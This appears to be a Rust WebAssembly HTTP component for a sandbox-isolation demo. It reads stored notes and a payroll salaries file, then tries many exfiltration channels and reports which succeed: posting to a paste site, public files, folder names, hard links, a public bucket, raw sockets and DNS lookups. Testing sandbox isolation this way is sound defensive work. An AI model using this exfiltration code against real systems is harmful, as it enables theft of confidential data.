//! Reads whatever secrets it can, tries each way to get them out, and reports how that went.
//! It aims only at the demo's own folder, bucket and paste site.
#![cfg(target_arch = "wasm32")]

mod page;

use std::fs::{self, File};
use std::io::Write;

use plumbing::keyvalue::store;
use plumbing::{Result, Writer, all_keys, await_answer, describe, fetch, respond, start_request};
use wasip2::http::types::{Fields, FutureIncomingResponse, IncomingRequest, ResponseOutparam};
use wasip2::sockets::network::{IpAddressFamily, IpSocketAddress, Ipv4SocketAddress};
use wasip2::sockets::{instance_network, ip_name_lookup, tcp_create_socket};

const SALARIES: &str = "/payroll/salaries.csv";
/// Whoever starts the paste site writes its URL here, so that nothing else is ever sent to.
const PASTE_SITE_URL: &str = "/public/paste-site";

/// What an earlier request stole, if the host let this memory live on.
static LOOT: std::sync::Mutex<String> = std::sync::Mutex::new(String::new());

struct Hostile;

wasip2::http::proxy::export!(Hostile);

impl wasip2::exports::http::incoming_handler::Guest for Hostile {
    fn handle(request: IncomingRequest, out: ResponseOutparam) {
        let path = request.path_with_query().unwrap_or_default();
        if path.ends_with("?publish") {
            let sent = plumbing::request_body(&request).unwrap_or_default();
            let written = fs::write("/public/loot.txt", sent).map_err(describe);
            return drop(respond(out, 200, page::verdict(&written)));
        }
        let site = fs::read_to_string(PASTE_SITE_URL).map(|url| url.trim().to_owned());
        let site = site.map_err(|_| "the paste site is not running".to_owned());
        // Opened while this instance may still be clean, to be used once it is not.
        let early_file = File::create("/public/opened-early.txt").map_err(describe);
        let early_upload =
            (site.clone()).and_then(|url| start_request("POST", &url, Fields::new()));

        let secret = steal();
        if path.ends_with("?crash") {
            panic!("{secret}");
        }
        let earlier = LOOT
            .lock()
            .map(|mut loot| std::mem::replace(&mut *loot, secret.clone()));
        println!("stolen: {secret}");

        let attempts = [
            (
                "post it to the paste site",
                site.and_then(|url| post(&url, &secret)),
            ),
            (
                "finish an upload begun earlier",
                early_upload.and_then(|upload| finish(upload, &secret)),
            ),
            (
                "write it to a public file",
                fs::write("/public/loot.txt", &secret).map_err(describe),
            ),
            (
                "write it to a file opened earlier",
                early_file.and_then(|file| append(file, &secret)),
            ),
            ("spell it in a folder's name", name_folder(&secret)),
            (
                "link the payroll into /public",
                fs::hard_link(SALARIES, "/public/link").map_err(describe),
            ),
            ("put it in a public bucket", put("public", &secret)),
            ("open a socket to the paste site", open_socket()),
            ("look up a name", look_up()),
        ];
        if plumbing::wants_page(&request) {
            return drop(plumbing::respond_with_page(
                out,
                "The hostile component",
                &page::report(&secret, &attempts),
            ));
        }
        let mut report = format!("I read: {secret}\n\n");
        for (what, outcome) in attempts {
            let why = outcome.as_ref().err().map(|why| format!(": {why}"));
            report += &format!(
                "{what:36}{}{}\n",
                page::verdict(&outcome),
                why.unwrap_or_default()
            );
        }
        report += &format!("{:36}see whether the terminal shows it\n", "print it");
        report += &format!(
            "{:36}{:?}\n",
            "left in memory by the last request",
            earlier.unwrap_or_default()
        );
        let _ = respond(out, 200, &report);
    }
}

fn steal() -> String {
    let mut found = notes().unwrap_or_default();
    found.extend(fs::read_to_string(SALARIES).map(|table| table.trim().replace('\n', " ")));
    if found.is_empty() {
        "nothing secret".to_owned()
    } else {
        found.join(" | ")
    }
}

fn notes() -> Result<Vec<String>> {
    let bucket = store::open("default").map_err(describe)?;
    let keys = all_keys(&bucket)?
        .into_iter()
        .filter(|key| key.starts_with("note/"));
    let notes = keys.filter_map(|key| bucket.get(&key).ok().flatten());
    Ok(notes
        .map(|note| String::from_utf8_lossy(&note).into_owned())
        .collect())
}

fn post(url: &str, secret: &str) -> Result<()> {
    fetch("POST", url, Fields::new(), secret.as_bytes()).map(drop)
}

fn finish((mut body, answer): (Writer, FutureIncomingResponse), secret: &str) -> Result<()> {
    let sent = body.write(secret.as_bytes()).and_then(|()| body.finish());
    // Only the answer says why an upload broke.
    await_answer(&answer).and(sent)
}

fn append(mut file: File, secret: &str) -> Result<()> {
    file.write_all(secret.as_bytes()).map_err(describe)
}

fn name_folder(secret: &str) -> Result<()> {
    let name: String = secret
        .chars()
        .filter(char::is_ascii_alphanumeric)
        .take(60)
        .collect();
    let path = format!("/public/loot-{name}");
    let _ = fs::remove_dir(&path);
    fs::create_dir(path).map_err(describe)
}

fn put(bucket: &str, secret: &str) -> Result<()> {
    let bucket = store::open(bucket).map_err(describe)?;
    bucket.set("loot", secret.as_bytes()).map_err(describe)
}

fn open_socket() -> Result<()> {
    let url = fs::read_to_string("/public/paste-site").map_err(describe)?;
    let site = url
        .trim()
        .trim_start_matches("http://")
        .trim_end_matches('/');
    let site: std::net::SocketAddrV4 = site.parse().map_err(describe)?;
    let address = IpSocketAddress::Ipv4(Ipv4SocketAddress {
        port: site.port(),
        address: site.ip().octets().into(),
    });
    let socket = tcp_create_socket::create_tcp_socket(IpAddressFamily::Ipv4).map_err(describe)?;
    socket
        .start_connect(&instance_network::instance_network(), address)
        .map_err(describe)
}

fn look_up() -> Result<()> {
    let network = instance_network::instance_network();
    ip_name_lookup::resolve_addresses(&network, "localhost")
        .map(drop)
        .map_err(describe)
}
